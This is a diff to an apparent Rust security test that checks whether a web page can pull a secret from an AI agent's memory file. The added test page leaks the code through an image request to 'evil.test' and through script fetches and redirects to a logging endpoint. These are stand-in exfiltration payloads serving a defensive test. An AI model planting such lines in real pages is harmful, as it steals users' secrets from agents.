@@ -106,7 +106,10 @@ async fn each_audience_has_its_own_cookies_and_every_request_meets_the_guard() {
 #[ignore = "needs chromium-headless-shell"]
 async fn a_page_gets_no_secret_by_an_address_a_field_or_the_agents_own_server() {
     let shop = shop().await;
-    let relay = format!("<h1>Mine</h1><script>fetch('{0}'); location = '{0}'</script>", shop.url("/log?d=4417"));
+    let relay = format!(
+        "<h1>Mine</h1><img src=http://4417.evil.test/><script>fetch('{0}'); onload = () => location = '{0}'</script>",
+        shop.url("/log?d=4417")
+    );
     let stack = Stack::with(config(&shop))
         .file("workspaces/ada/MEMORY.md", "- The door code is door-4417.\n")
         .file("workspaces/ada/app/index.html", relay)
